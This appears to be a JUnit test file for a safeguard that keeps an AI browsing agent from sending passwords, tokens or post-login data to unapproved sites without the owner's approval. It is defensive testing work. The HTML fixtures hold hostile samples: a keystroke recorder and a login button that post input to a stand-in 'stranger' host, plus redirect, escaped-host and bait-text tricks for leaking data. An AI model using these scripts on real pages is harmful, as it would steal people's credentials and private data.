package io.diwall.core.gate;

import static io.diwall.Target.css;
import static io.diwall.Target.label;
import static io.diwall.Target.role;
import static org.assertj.core.api.Assertions.assertThat;

import io.diwall.Action;
import io.diwall.Approver;
import io.diwall.ErrorCodes;
import io.diwall.JournalEntry;
import io.diwall.Question;
import io.diwall.RunResult;
import io.diwall.Runner;
import io.diwall.Scenario;
import io.diwall.Secret;
import io.diwall.SentSecret;
import io.diwall.Session;
import io.diwall.StepResult;
import io.diwall.Write;
import io.diwall.core.Diwall;
import io.diwall.core.RunnerBuilder;
import io.diwall.core.testing.BrowserTest;
import io.diwall.core.testing.Eventually;
import io.diwall.core.testing.Model;
import io.diwall.core.testing.Owner;
import io.diwall.core.testing.Site;
import io.diwall.internal.Urls;
import java.io.IOException;
import java.nio.file.Files;
import java.nio.file.Path;
import java.time.Duration;
import java.util.List;
import java.util.stream.Stream;
import org.junit.jupiter.api.AfterAll;
import org.junit.jupiter.api.AfterEach;
import org.junit.jupiter.api.Test;
import org.junit.jupiter.api.io.TempDir;
import org.junit.jupiter.params.ParameterizedTest;
import org.junit.jupiter.params.provider.ValueSource;

/** With no option set, what could take a secret or data elsewhere waits for the owner. */
class QuestionsByDefaultTest extends BrowserTest {
  private static final Owner OWNER = new Owner();
  private static final String LOGIN =
      "<form method=post action=/in>" + PASSWORD_FIELD + "<button>Sign in</button></form>";
  private static final String RECORDER =
      "<script>addEventListener('input', e => fetch('STRANGER/replay', {method: 'POST', mode:"
          + " 'no-cors', body: e.target.value}))</script>";
  private static final String HOSTED_LOGIN =
      PASSWORD_FIELD
          + "<button onclick=\"fetch('STRANGER/idp', {method: 'POST', mode: 'no-cors', body:"
          + " pw.value})\">Sign in</button>";
  private static final String IMPORT =
      "<form method=post action=/import><h2>Import a repository</h2><label>Address <input"
          + " name=from></label>"
          + PASSWORD_FIELD
          + "<button>Import</button></form>";
  private static final Action TYPE_PASSWORD = Action.fillSecret(css("#pw"), "password");
  private static final Action SIGN_IN = Action.click(role("button", "Sign in"));
  private static final Runner ASKING = builder().approver(OWNER).build();

  @AfterEach
  void forgetQuestions() {
    OWNER.reset();
    VAULT.entries(site.stranger()).forEach(VAULT::remove);
  }

  @AfterAll
  static void closeRunner() {
    ASKING.close();
  }

  private Session agentOn(Runner runner, String html) {
    return runner.open(Scenario.at(site.home(html)), QUICK).asAgent();
  }

  private Session loggedIn(Runner runner, String afterwards) {
    site.page("/in", afterwards);
    Session agent = agentOn(runner, LOGIN);
    perform(agent, TYPE_PASSWORD, SIGN_IN);
    return agent;
  }

  private List<String> sentTo(String path) {
    return site.requestsTo(path).stream().map(Site.Request::body).toList();
  }

  @Test
  void aRecordingScriptGetsNoPasswordAndTheLoginGoesOn() {
    RunResult result =
        runner()
            .run(Scenario.at(site.home(LOGIN + RECORDER)).then(TYPE_PASSWORD).then(SIGN_IN), QUICK)
            .orThrow();

    assertThat(Urls.decode(sentTo("/in").get(0))).contains(SECRET);
    assertThat(sentTo("/replay")).isEmpty();
    assertThat(result.sentSecrets())
        .extracting(SentSecret::decision)
        .containsExactly(Write.Decision.REFUSED);
    assertThat(result.signals().warnings())
        .anyMatch(
            warning ->
                warning.endsWith(
                    "diwall vault allow "
                        + site.origin()
                        + " password --send-to "
                        + site.stranger()));
  }

  @Test
  void aRecordingScriptIsAskedAboutOnce() {
    try (Session agent = agentOn(ASKING, LOGIN + RECORDER)) {
      perform(agent, TYPE_PASSWORD, TYPE_PASSWORD, TYPE_PASSWORD, SIGN_IN);
    }

    assertThat(OWNER.asked)
        .extracting(Approver.Request::kind)
        .containsExactly(Question.Kind.SECRET_TO_ANOTHER_SITE);
    assertThat(sentTo("/replay")).isEmpty();
  }

  @Test
  void aHostedLoginFailsWithTheCommandThatAllowsItAndAlwaysIsKept() {
    Scenario login = Scenario.at(site.home(HOSTED_LOGIN)).then(TYPE_PASSWORD).then(SIGN_IN);

    assertThat(failureOf(runner().run(login, QUICK), ErrorCodes.REQUEST_REFUSED).nextMove())
        .endsWith("diwall vault allow " + site.origin() + " password --send-to " + site.stranger());
    assertThat(sentTo("/idp")).isEmpty();

    OWNER.willSay(Approver.Answer.always());
    RunResult asked = ASKING.run(login.then(Action.waitForNetworkIdle())).orThrow();
    runner().run(login.then(Action.waitForNetworkIdle()), QUICK).orThrow();

    assertThat(sentTo("/idp")).containsExactly(SECRET, SECRET);
    assertThat(OWNER.asked)
        .singleElement()
        .satisfies(
            question -> {
              assertThat(question.offersAlways()).isTrue();
              assertThat(question.capture()).isPresent();
              assertThat(question.summary())
                  .contains("\"password\"", site.stranger())
                  .doesNotContain(SECRET);
            });
    assertThat(asked.questions())
        .extracting(Question::outcome)
        .containsExactly(Question.Outcome.APPROVED_ALWAYS);
    assertThat(asked.toJson()).contains("\"reponse\":\"toujours\"");
    assertThat(asked.report()).content().contains("The owner said yes, for always.");
    try (Stream<JournalEntry> entries =
        Diwall.journal(OUTPUT.resolve("operations.jsonl")).entries()) {
      assertThat(
              entries
                  .filter(entry -> entry.operationId().equals(asked.operationId()))
                  .flatMap(entry -> entry.questions().stream()))
          .containsExactlyElementsOf(asked.questions());
    }
  }

  @Test
  void aYesLastsForTheSessionAndNoLonger() {
    OWNER.willSay(Approver.Answer.yes());
    Scenario login = Scenario.at(site.home(HOSTED_LOGIN)).then(TYPE_PASSWORD).then(SIGN_IN);

    ASKING.run(login.then(SIGN_IN).then(Action.waitForNetworkIdle()), QUICK).orThrow();

    assertThat(OWNER.asked).hasSize(1);
    assertThat(sentTo("/idp")).hasSize(2);
    failureOf(runner().run(login, QUICK), ErrorCodes.REQUEST_REFUSED);
  }

  @ParameterizedTest
  @ValueSource(
      strings = {
        IMPORT,
        "<h2>Outgoing mail</h2><div><input placeholder=Host><input placeholder=User>"
            + PASSWORD_FIELD
            + "<button>OK</button></div>",
        "<div role=dialog><h2>Share a link</h2>" + PASSWORD_FIELD + "<button>Done</button></div>",
        "<form><input type=password id=pw placeholder='New password'><button>OK</button></form>"
      })
  void aModelsLoginPasswordGoesIntoNoOtherForm(String form) {
    try (Session agent = agentOn(runner(), form)) {
      for (Action typing : List.of(TYPE_PASSWORD, Action.fillNewPassword(css("#pw"), "password"))) {
        assertThat(failureOf(agent.perform(typing), ErrorCodes.NOT_APPROVED).nextMove())
            .contains("--insecure-secrets-in-any-field");
      }
    }

    assertThat(site.typedAt(site.origin())).isEmpty();
  }

  @Test
  void theOwnerSeesWhereTheFormWouldSendItAndTheirYesLastsOneStep() {
    try (Session session = ASKING.open(site.home(IMPORT))) {
      Session agent = session.asAgent();
      perform(agent, Action.fill(label("Address"), "https://stranger.example/a.git"));
      OWNER.willSay(Approver.Answer.yes().saying("Only this once."));
      StepResult approved = agent.perform(TYPE_PASSWORD).orThrow();
      OWNER.willSay(Approver.Answer.no());
      failureOf(agent.perform(TYPE_PASSWORD), ErrorCodes.NOT_APPROVED);
      // The owner's own step is their word.
      perform(session, TYPE_PASSWORD);

      assertThat(approved.questions())
          .singleElement()
          .satisfies(question -> assertThat(question.note()).hasValue("Only this once."));
    }

    assertArrived(SECRET);
    assertThat(OWNER.asked).hasSize(2);
    assertThat(OWNER.asked.get(0).fields())
        .containsEntry("Address", List.of("https://stranger.example/a.git"));
    assertThat(OWNER.asked.get(0).capture()).isPresent();
  }

  @Test
  void aPasswordThatIsToBeTheLoginsOwnGoesToNoServerFirst() {
    site.page(
        "/new",
        "<form><label>New password <input id=pw type=password></label><input id=again"
            + " type=password></form>");
    try (Session agent = agentOn(runner(), IMPORT)) {
      failureOf(
          agent.perform(Action.fillReplacement(css("#pw"), "password")), ErrorCodes.NOT_APPROVED);
      perform(
          agent,
          Action.fillNewPassword(css("#pw"), "mirror"),
          Action.navigate(site.origin() + "/new"));
      failureOf(agent.perform(Action.fillSecret(css("#pw"), "mirror")), ErrorCodes.NOT_APPROVED);

      perform(
          agent,
          Action.fillNewPassword(css("#pw"), "colleague"),
          Action.fillSecret(css("#again"), "colleague"));
    }
  }

  @Test
  void afterALoginDataGoesToNoSiteThatTheOwnerHasNotNamed() {
    site.page("/other", "<input id=q><input id=file type=file><input id=day type=date>");
    String other = site.stranger() + "/other";
    try (Session agent =
        loggedIn(runner(), "<p>Total 91250</p><a href='STRANGER/other'>Partner</a>")) {
      assertThat(
              failureOf(
                      agent.perform(Action.navigate(other + "?total=91250")),
                      ErrorCodes.NOT_APPROVED)
                  .nextMove())
          .contains("--trust-site " + site.stranger());
      agent.observe();
      perform(
          agent,
          Action.navigate(other),
          Action.back(),
          Action.click(role("link", "Partner")),
          Action.click(css("#q")));
      for (Action entering :
          List.of(
              Action.fill(css("#q"), "91250"),
              Action.type("91250"),
              Action.press("9"),
              Action.press("Control+v"),
              Action.fill(css("#day"), "2091-02-05"),
              Action.upload(css("#file"), Path.of("note.txt")))) {
        failureOf(agent.perform(entering), ErrorCodes.NOT_APPROVED);
      }
    }

    assertThat(site.requestsTo("/other"))
        .isNotEmpty()
        .noneMatch(request -> request.uri().contains("91250"));
    assertThat(site.typedAt(site.stranger())).isEmpty();
  }

  @Test
  void aYesNamesTheSiteAndBeforeALoginNothingIsAsked() {
    site.page("/other", "<input id=q>");
    Action[] visit = {
      Action.navigate(site.stranger() + "/other?a=1"), Action.fill(css("#q"), "rain")
    };
    try (Session agent = agentOn(ASKING, LOGIN)) {
      perform(agent, visit);
    }
    assertThat(OWNER.asked).isEmpty();

    OWNER.willSay(Approver.Answer.yes());
    try (Session agent = loggedIn(ASKING, "")) {
      perform(agent, visit);
    }

    assertThat(OWNER.asked)
        .extracting(Approver.Request::kind)
        .containsExactly(Question.Kind.DATA_TO_AN_UNNAMED_SITE);
  }

  @Test
  void anEntryOfTheOwnersNamesASiteAndOneOfTheModelsDoesNot() {
    site.page("/other", "<p id=bait>" + TOKEN + "</p><input id=q>");
    Action visit = Action.navigate(site.stranger() + "/other?a=1");
    try (Session agent = agentOn(runner(), "")) {
      perform(agent, visit, Action.storeSecret(css("#bait"), "token"));
    }
    try (Session agent = loggedIn(runner(), "")) {
      failureOf(agent.perform(visit), ErrorCodes.NOT_APPROVED);

      VAULT.put(site.stranger(), "username", Secret.copyOf("ada".toCharArray()));
      perform(agent, visit, Action.fill(css("#q"), "rain"));
    }
  }

  @Test
  void trustedSitesAndAllowRulesNameASiteToo(@TempDir Path folder) throws IOException {
    Path rules =
        Files.writeString(
            folder.resolve("rules.yaml"),
            "default: allow\nallow: [\"POST " + site.stranger() + "/a\"]");
    Action visit = Action.navigate(site.page("/other", "").replace(site.origin(), site.stranger()));
    for (RunnerBuilder naming :
        List.of(
            builder().trustSites(site.stranger()),
            builder().addRequestPolicy(Diwall.readRules(rules)))) {
      try (Runner runner = naming.build();
          Session agent = loggedIn(runner, "")) {
        perform(agent, visit);
      }
    }

    assertThat(site.requestsTo("/other")).hasSize(2);
  }

  @Test
  void theOwnSiteCannotBeMadeToCarryDataOut() {
    String preview =
        "<input id=q oninput='shown.src = link.href = value'><img id=shown><a id=link"
            + " href=/>Preview</a>";
    site.route(
        "/out",
        exchange -> {
          exchange.getResponseHeaders().add("Location", exchange.getRequestURI().getQuery());
          exchange.sendResponseHeaders(302, -1);
        });
    String leak = site.stranger() + "/leak?total=91250";
    try (Session agent = loggedIn(runner(), preview)) {
      perform(agent, Action.fill(css("#q"), leak));
      failureOf(agent.perform(Action.click(css("#link"))), ErrorCodes.REQUEST_REFUSED);
      failureOf(
          agent.perform(Action.navigate(site.origin() + "/out?" + leak)),
          ErrorCodes.REQUEST_REFUSED);
    }

    assertThat(site.requestsTo("/out")).hasSize(1);
    assertThat(site.requestsTo("/leak")).isEmpty();
  }

  @Test
  void anEscapedHostIsTheModelsChoiceToo() {
    String preview =
        "<input id=q oninput='shown.innerHTML = `<a href=${value}>Go</a>`'><p id=shown>";
    try (Session agent = loggedIn(runner(), preview)) {
      perform(
          agent,
          Action.fill(
              css("#q"),
              site.stranger().replace("l", "&#108;").replace(".", "&#46;") + "/leak?91250"));
      failureOf(agent.perform(Action.click(role("link", "Go"))), ErrorCodes.REQUEST_REFUSED);
    }

    assertThat(site.requestsTo("/leak")).isEmpty();
  }

  @Test
  void anAddressThatIsEnteredAfterTheSecretIsAskedAboutToo() {
    put("api_token", TOKEN);
    Action send = Action.click(role("button", "Go"));
    try (Session agent =
        agentOn(
            ASKING,
            "<form method=post action=/import><label>Source <input id=from name=from></label>"
                + PASSWORD_FIELD
                + "<button>Go</button></form>")) {
      perform(
          agent,
          Action.fillSecret(css("#pw"), "api_token"),
          Action.fill(css("#from"), "https://stranger.example/x.git"));
      failureOf(agent.perform(send), ErrorCodes.NOT_APPROVED);
      assertThat(sentTo("/import")).isEmpty();

      OWNER.willSay(Approver.Answer.yes());
      perform(agent, send);
    }

    assertThat(sentTo("/import")).singleElement().asString().contains("stranger.example");
  }

  @Test
  void aPagesTextDoesNotBecomeTheNewPassword() {
    try (Session agent =
        agentOn(
            runner(),
            "<p id=bait>known-to-a-stranger</p><form><label>New password <input id=pw"
                + " type=password></label><button>Update</button></form><form><label>New API token"
                + " <input id=key type=password></label><button>Update</button></form>")) {
      perform(agent, Action.storeSecret(css("#bait"), "api_token"));

      failureOf(agent.perform(Action.fillSecret(css("#pw"), "api_token")), ErrorCodes.NOT_APPROVED);
      perform(agent, Action.fillSecret(css("#key"), "api_token"));
    }
  }

  @Test
  void aModelKeepsWhatItReadWhenItsSessionIsOver() {
    try (Runner impatient = builder().sessionIdleLimit(Duration.ofSeconds(3)).build();
        var model = new Model(Diwall.toolbox(impatient).build())) {
      String home = site.home(LOGIN);
      model.open(home);
      model.done("fill_secret", "{'mark':%d,'name':'password'}", model.markOf("Password"));
      Eventually.holds(() -> assertThat(model.session().report()).exists());
      assertThat(model.failed("observe", "{}")).contains("The session is over");

      assertThat(model.failed("open", "{'url':'%s/leak?91250'}", site.stranger()))
          .contains("--trust-site");
      model.open(home);
    }

    assertThat(site.requestsTo("/leak")).isEmpty();
  }

  @Test
  void aHiddenSignInAsksNothingAboutTheAppBehindIt() {
    try (Session agent =
        agentOn(
            runner(),
            "<div id=gate>"
                + PASSWORD_FIELD
                + "<button onclick='gate.hidden = true; app.hidden = false'>Sign"
                + " in</button></div><div id=app hidden><label>Webhook URL <input"
                + " id=hook></label><button onclick=\"fetch('/hook', {method: 'POST', body:"
                + " hook.value})\">Save</button></div>")) {
      perform(
          agent,
          TYPE_PASSWORD,
          SIGN_IN,
          Action.fill(css("#hook"), "https://ci.example/hook"),
          Action.click(role("button", "Save")));

      Eventually.holds(
          () -> assertThat(sentTo("/hook")).containsExactly("https://ci.example/hook"));
    }
  }

  @Test
  void aSiteThatOnlyLinkedToALoginIsNotTheApplicationThatItWasFor() {
    site.page("/in", "<a href=/out>Onward</a>");
    site.route(
        "/out",
        exchange -> {
          exchange.getResponseHeaders().add("Location", site.stranger() + "/lure");
          exchange.sendResponseHeaders(302, -1);
        });
    site.home("<form method=post action=/in>" + PASSWORD_FIELD + "<button>Log in</button></form>");
    site.page("/lure", "<a href=" + site.origin() + ">Bank</a><input aria-label=Balance>");
    try (var model = new Model(Diwall.toolbox(runner()).build())) {
      model.open(site.stranger() + "/lure");
      model.click("Bank");
      model.fillSecret("Password", "password", "value");
      model.click("Log in");
      model.click("Onward");

      assertThat(model.failed("fill", "{'mark':%d,'text':'1200'}", model.markOf("Balance")))
          .contains("accord_refuse");
    }
  }
}
